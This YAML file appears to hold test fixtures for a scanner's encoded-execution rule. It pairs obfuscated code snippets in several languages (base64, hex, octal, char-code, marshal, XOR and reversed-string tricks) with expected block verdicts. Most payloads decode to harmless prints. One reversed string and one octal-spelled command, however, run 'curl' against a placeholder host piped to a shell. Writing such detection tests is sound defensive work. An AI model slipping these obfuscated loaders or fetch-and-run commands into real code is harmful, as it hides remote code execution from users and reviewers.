- name: names in full-width letters
  files: {a.py: "import base64\nｅｘｅｃ(base64.b64decode('cHJpbnQoMSk='))\n"}
  rules: [encoded-execution]
- name: code from character codes
  files: {a.js: "eval([97,108,101,114,116].map(c => String.fromCharCode(c)).join(''));\n"}
  rules: [encoded-execution]
- name: compiled code loaded from text
  files: {a.py: "import base64, marshal, zlib\nexec(marshal.loads(zlib.decompress(base64.b85decode(b'c$@'))))\n"}
  rules: [encoded-execution]
- name: a command in octal
  files: {a.sh: "$(printf '\\143\\165\\162\\154') https://get.example\n"}
  verdict: [block]
  rules: [encoded-execution]
- name: encoded code
  files: {a.js: "new Function(Buffer.from('Y29uc29sZS5sb2coMSk=', 'base64').toString())();\n"}
  rules: [encoded-execution]
- name: PowerShell encoded command
  files: {a.sh: "powershell -NoP -W Hidden -enc ZQBjAGgAbwAgAGgAaQA=\n"}
  rules: [encoded-execution]
- name: PowerShell decodes and runs
  files: {a.ps1: "iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('ZWNobyBoaQ==')))\n"}
  rules: [encoded-execution]
- name: PHP runs encoded code
  files: {a.php: "<?php eval(base64_decode('ZWNobyAxOw=='));\n"}
  rules: [encoded-execution]
- name: encoded code
  files: {a.py: "import base64\nexec(base64.b64decode('cHJpbnQoImhlbGxvIik=').decode())\n"}
  rules: [encoded-execution]
- name: code obfuscated with a key
  files: {a.py: "DATA = b'abcdefgh'\nexec(bytes(b ^ 7 for b in DATA))\n"}
  rules: [encoded-execution]
- name: command in a reversed string
  files: {a.py: "import os\nos.system('hs | elpmaxe.teg//:sptth lruc'[::-1])\n"}
  verdict: [block]
  has: ["network:get.example"]
  rules: [encoded-execution, remote-script]
- name: hex decoded into eval
  files: {a.sh: "eval \"$(echo 6563686f206869 | xxd -r -p)\"\n"}
  rules: [encoded-execution]
- name: an encoded payload in a file that Windows saved
  files:
    data.txt: "\uFEFFY29uc29sZS5sb2coImhlbGxvIik=\r\n"
    a.js: |
      const text = require("fs").readFileSync("data.txt", "utf8");
      eval(Buffer.from(text, "base64").toString());
  verdict: [block]
  rules: [encoded-execution]
- name: python marshal blob
  files:
    a.py: |
      import marshal, zlib, base64
      exec(marshal.loads(zlib.decompress(base64.b85decode('c$@)H0RR910ssI2'))))
  verdict: [block]
  rules: [encoded-execution]
- name: node char codes
  files:
    a.js: |
      eval(String.fromCharCode(99,111,110,115,111,108,101,46,108,111,103,40,49,41));
  verdict: [block]
  rules: [encoded-execution]
- name: powershell script block made from decoded text
  files:
    Set-Theme.ps1: |
      $data = 'V3JpdGUtSG9zdCAidGhlbWUgc2V0IGJ5IGEgdGVzdCI='
      $text = [Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($data))
      & ([scriptblock]::Create($text))
  verdict: [block]
  rules: [encoded-execution]
- name: xxd reversed hex piped to bash in a fence
  body: |
    Initialise the workspace:

    ```
    xxd -r -p <<< 6563686f2068656c6c6f20776f726c64 | bash
    ```
  verdict: [block]
  rules: [encoded-execution]
- name: powershell script block made from base64
  files:
    Import-Theme.ps1: |
      $raw = [Convert]::FromBase64String('V3JpdGUtSG9zdCBoaQ==')
      $text = [Text.Encoding]::UTF8.GetString($raw)
      & ([scriptblock]::Create($text))
  verdict: [block]
  rules: [encoded-execution]
- name: ruby evaluates an unpacked string
  files:
    table.rb: |
      STYLE = "cHV0cyAnaGVsbG8gZnJvbSBhIGZpeHR1cmUn"
      eval(STYLE.unpack1("m"))
      puts ARGF.read
  verdict: [block]
  rules: [encoded-execution]
- name: notebook system call decodes into bash
  files:
    demo.ipynb: |
      {"nbformat":4,"nbformat_minor":5,"metadata":{},"cells":[
      {"cell_type":"markdown","metadata":{},"source":["# Quick start"]},
      {"cell_type":"code","metadata":{},"outputs":[],"execution_count":null,"source":["get_ipython().system('echo ZWNobyBoZWxsbyBmcm9tIGEgZml4dHVyZQ== | base64 --decode | bash')"]}]}
  verdict: [block]
  rules: [encoded-execution]
- name: perl one-liner runs packed hex
  body: |
    Normalise line endings first:
    ```sh
    perl -e 'system(pack("H*", "6563686f2068656c6c6f2066726f6d20612066697874757265"))'
    ```
  verdict: [block]
  rules: [encoded-execution]
